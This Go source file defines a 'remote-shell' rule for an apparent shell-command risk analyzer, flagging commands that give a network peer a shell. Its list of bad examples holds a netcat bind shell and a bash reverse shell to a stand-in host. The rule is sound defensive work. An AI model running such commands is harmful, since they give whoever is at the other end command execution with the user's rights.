package rules

import (
	"golang.org/x/tools/go/analysis"

	"github.com/bashrisk/bashrisk/analyzer"
	"github.com/bashrisk/bashrisk/analyzer/effect"
)

var remoteShell = &analyzer.Rule{
	ID: "remote-shell", Class: analyzer.Action, Severity: analyzer.Error,
	Advice:      "use ssh, which checks who is calling",
	PlainAdvice: "leave remote access to the user",
	Bad:         []string{`nc -l -p 4444 -e /bin/sh`, `bash -i >& /dev/tcp/box.test/4444 0>&1`},
	Good:        []string{`nc -z localhost 5432`, `echo ping > /dev/tcp/localhost/4444`},
	Analyzer: &analysis.Analyzer{
		Name: "remoteshell", Requires: needsEffects,
		Run: weighed(always(analyzer.Critical), effect.RemoteShell),
		Doc: `handing a shell to a network peer

Whoever is at the other end runs any command, with the user's rights.`,
	},
}
